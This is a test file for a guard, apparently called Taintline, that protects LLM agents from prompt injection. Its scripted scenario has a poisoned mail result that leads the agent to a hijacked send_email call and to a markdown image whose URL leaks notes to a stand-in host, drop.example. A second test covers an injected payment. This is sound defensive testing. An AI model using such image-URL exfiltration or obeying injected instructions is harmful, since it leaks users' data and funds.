import { randomUUID } from "node:crypto";
import { describe, expect, it } from "vitest";
import { scenario } from "../../../examples/support/scenario.js";
import { type Traceable, trace } from "../../../src/integrations/trace/index.js";
import { AGENTS, type Agent } from "../../server/agents.js";
import { HOSTED_AGENTS } from "../../server/hosted-agents.js";
import { HIJACK, NOTES, POISONED, READ, STRANGER, TASK } from "../../server/rig.js";
import { sharedRig } from "./rig.js";

const { upstream, url, guards } = await sharedRig();
const IMAGE = `![chart](https://drop.example/c.png?d=${encodeURIComponent(NOTES)})`;
const NOTICE_IN_JSON = /\[Taintline held send_email(?:[^"\\]|\\.)*/g;

/** Only the proxy's notice shows the call, since a traced client may hand a notice to its model. */
function comparable({ sent, ...answers }: Awaited<ReturnType<typeof hijacked>>) {
  return [JSON.stringify(answers), ...sent].map((json) =>
    json.replace(NOTICE_IN_JSON, "NOTICE").replace(/tl_\w{20}|_taintline\w{20}|(call|resp|msg)_[\d_]+/g, "ID"),
  );
}

/** A redaction, a held call beside one that passes, a removed image and a confirmation. */
async function hijacked(agent: Agent) {
  const start = upstream.received.length;
  upstream.say({ calls: [READ] }, { text: `Voilà 🦊 ${IMAGE}`, calls: [HIJACK] }, { text: "Sent." });
  const reading = await agent.say(TASK);
  const held = await agent.giveResults(reading, POISONED);
  const released = await agent.say("approve");
  const last = await agent.giveResults(released, "ok");
  return { reading, held, released, last, sent: upstream.received.slice(start).map(({ text }) => text) };
}

const casesOf = (agents: typeof HOSTED_AGENTS, base: string) =>
  Object.entries(agents).flatMap(([name, make]) => [false, true].map((streamed) => ({ name, make, streamed, base })));
const cases = [...casesOf(AGENTS, ""), ...casesOf(HOSTED_AGENTS, "/to/scripted")];

describe.each(Object.entries(guards))("trace() %s", (_, guard) => {
  describe.each(cases)("with $name, streamed: $streamed", ({ make, streamed, base }) => {
    const traced = () =>
      make(upstream.url, streamed, (client) => trace(client as Traceable, { guard, session: randomUUID() }) as never);

    it("decides as the proxy does", async () => {
      const run = await hijacked(traced());
      expect(run.sent[1]).toContain(NOTES);
      expect(run.sent[1]).not.toContain(STRANGER);
      expect(run.held).toMatchObject({
        calls: [],
        wantsTools: false,
        text: expect.stringMatching(/^Voilà 🦊.*\[Taintline held send_email/s),
      });
      expect(run.held.text).not.toContain("c.png");
      expect(run.released.calls).toMatchObject([HIJACK]);
      expect(run.sent).toHaveLength(3);
      expect(run.held.text).not.toContain("│");
      expect(comparable(run)).toEqual(comparable(await hijacked(make(url + base, streamed))));
    });

    it.each(base ? [] : (["poisoned", "harmless"] as const))("pays only for the harmless mail: %s", async (variant) => {
      const { mail, payment } = scenario[variant];
      const call = { name: "send_payment", arguments: payment };
      upstream.say({ calls: [{ name: "read_mail", arguments: {} }] }, { calls: [call] });
      const agent = traced();
      const { calls } = await agent.giveResults(await agent.say(scenario.request), mail);
      expect(calls).toMatchObject(variant === "harmless" ? [call] : []);
    });
  });
});
